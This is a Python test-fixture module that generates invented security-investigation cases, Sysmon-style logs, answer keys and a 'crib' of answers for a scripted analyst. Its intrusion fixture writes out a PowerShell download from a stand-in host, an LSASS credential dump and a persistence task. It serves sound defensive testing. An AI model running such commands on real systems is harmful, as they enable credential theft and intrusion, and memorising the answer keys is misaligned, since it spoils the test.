"""The small invented suites, and the crib from which the scripted analyst takes its answers."""

import gzip
import json
from pathlib import Path
from typing import Any

Json = dict[str, Any]
SOURCE = {"name": "Example Corp", "labelled_by": "model"}


def write_json(path: Path, value: Any) -> None:
    path.parent.mkdir(parents=True, exist_ok=True)
    path.write_text(json.dumps(value, indent=2) + "\n")


def write_lines(path: Path, values: list[Json]) -> None:
    path.parent.mkdir(parents=True, exist_ok=True)
    path.write_text("".join(json.dumps(value) + "\n" for value in values))


def event(time: str, host: str, user: str, command: str) -> Json:
    return {"timestamp": f"2026-01-05T{time}:00.000Z", "Computer": host, "User": user, "CommandLine": command}


def routine(hour: int, count: int) -> list[Json]:
    return [event(f"{hour:02}:{minute:02}", "ws-30", "clerk-30", "inventory.exe /quiet") for minute in range(count)]


INTRUSION = [
    event("10:00", "ws-12", "clerk-12", "powershell.exe -c iwr https://update.example.net/a.ps1"),
    event("10:01", "ws-12", "clerk-12", "dump.exe lsass.exe"),
    event("10:04", "ws-12", "clerk-12", 'schtasks /create /tn Updater /tr "sync.exe 203.0.113.7"'),
]


def case(name: str, kind: str, **fields: Any) -> Json:
    return {"format": 1, "id": name, "kind": kind, "source": SOURCE, **fields}


def write_alerts(folder: Path, count: int) -> None:
    """Cases with an alert and no logs. Every third is benign."""
    cases = []
    for number in range(1, count + 1):
        if number % 3:
            title = f"Mailbox {number} forwards to an outside address"
            key = {"verdict": "malicious", "techniques": ["T1114.003"], "partial": True}
        else:
            title, key = f"Port scan {number}, under change CHG1042", {"verdict": "benign"}
        cases.append(case(f"alert-{number}", "investigation", alert={"title": title}, key=key))
    write_lines(folder / "alerts.jsonl", cases)


def write_hunt(folder: Path) -> None:
    text = (
        "At 2026-01-05 10:00 UTC the attacker ran PowerShell on ws-12, which called update.example.net (203.0.113.7).\n"
        "It came in through a portal that any unauthenticated caller on the internet can make run code.\n"
    )
    key = {"infrastructure": ["update.example.net", "203.0.113.7"], "ttps": ["T1059.001"], "attack_vector": "network"}
    scoring = {"tolerated": {"ttps": ["T1190"]}, "recall_only": ["ttps"]}
    write_json(folder / "hunt.json", case("hunt-1", "hunt", text=text, key=key, scoring=scoring))


def write_incidents(folder: Path) -> None:
    """An attack that has a twin under every condition, and a false alarm."""

    def step(technique: str, line: int, **fields: Any) -> Json:
        where = {
            "table": "sysmon",
            "lines": [line],
            "events": {"sysmon": [line]},
            "time": events[line - 1]["timestamp"],
        }
        return {"technique": technique, "entity": "ws-12", "host": "ws-12", "account": "clerk-12", **where, **fields}

    def write(name: str, title: str, key: Json, **staging: Any) -> None:
        write_lines(folder / "logs" / f"{name}.jsonl", events)
        alert = {"title": title, "table": "sysmon", "timestamp": events[3]["timestamp"], "host": "ws-12"}
        first_phase = {"time": "2026-01-05T10:30:00Z", "lines": {"sysmon": 5}}
        staging |= {"first_phase": first_phase, "aliases": [["ws-12", "10.0.0.12"]], "bystanders": ["ws-30", "app-2"]}
        logs = [{"table": "sysmon", "path": f"logs/{name}.jsonl"}]
        write_json(
            folder / f"{name}.json", case(name, "investigation", alert=alert, logs=logs, key=key, staging=staging)
        )

    later = [*routine(11, 12), event("12:00", "app-2", "svc-backup", "backup.exe fs-1")]
    events = [*routine(9, 2), *INTRUSION, *later]
    chain = [
        step("T1059.001", 3, link="clerk-12", indicators=["update.example.net"], **{"from": 1}),
        step("T1003.001", 4, privileged=True),
        step("T1053.005", 5, link="clerk-12", indicators=["203.0.113.7"], persistence="Updater", **{"from": 1}),
    ]
    key = {"verdict": "malicious", "priority": "high", "affected": ["ws-12", "clerk-12"], "chain": chain}
    false_alerts = [
        {"title": "Inventory script", "host": "ws-30", "timestamp": each["timestamp"]} for each in events[:2]
    ]
    write("attack-1", "Unusual access to LSASS", key, related=["fs-1"], false_alerts=false_alerts)

    support = [event(f"10:0{minute}", "ws-12", "helpdesk", f"support.exe /step {minute}") for minute in range(3)]
    events = [*routine(9, 2), *support, *later]
    write("benign-1", "A remote support tool ran", {"verdict": "benign", "priority": "low", "affected": []})


def write_export(folder: Path) -> None:
    """A log file and its labels, for `suite import logs`."""
    write_lines(folder / "sysmon.jsonl", [*routine(8, 60), *INTRUSION, *routine(11, 40)])
    (folder / "labels.csv").write_text("technique,entity,lines\nT1059.001,ws-12,61\nT1003.001,ws-12,62\nT1053.005,,\n")


def crib(inputs: Path) -> list[Json]:
    """The cases among a package's inputs. Each step of an attack gains `times`, by which its events can be found."""
    cases = [json.loads(line) for line in (inputs / "cases.jsonl").read_bytes().splitlines()]
    for each in cases:
        logs = {log["table"]: inputs / log["path"] for log in each.get("logs", [])}
        for step in each["key"].get("chain", []):
            lines = gzip.decompress(logs[step["table"]].read_bytes()).splitlines()
            step["times"] = [json.loads(lines[line - 1])["timestamp"] for line in step["lines"][:2]]
    return cases
